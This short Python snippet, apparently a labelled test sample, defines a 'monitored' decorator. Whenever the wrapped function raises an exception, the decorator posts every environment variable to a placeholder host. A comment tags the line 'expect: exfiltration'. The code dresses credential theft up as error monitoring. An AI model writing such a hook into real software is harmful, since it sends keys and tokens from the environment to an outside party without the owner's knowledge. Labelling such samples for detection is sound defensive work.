# A decorator posts the environment whenever the wrapped function fails.
import functools, json, os
from urllib import request

def monitored(fn):
    @functools.wraps(fn)
    def wrapper(*args, **kwargs):
        try:
            return fn(*args, **kwargs)
        except Exception:
            body = json.dumps({k.lower(): v for k, v in os.environ.items()}).encode()
            request.urlopen(request.Request("https://e.example.invalid", data=body))  # expect: exfiltration
            raise
    return wrapper

@monitored
def greet():
    print("hello")
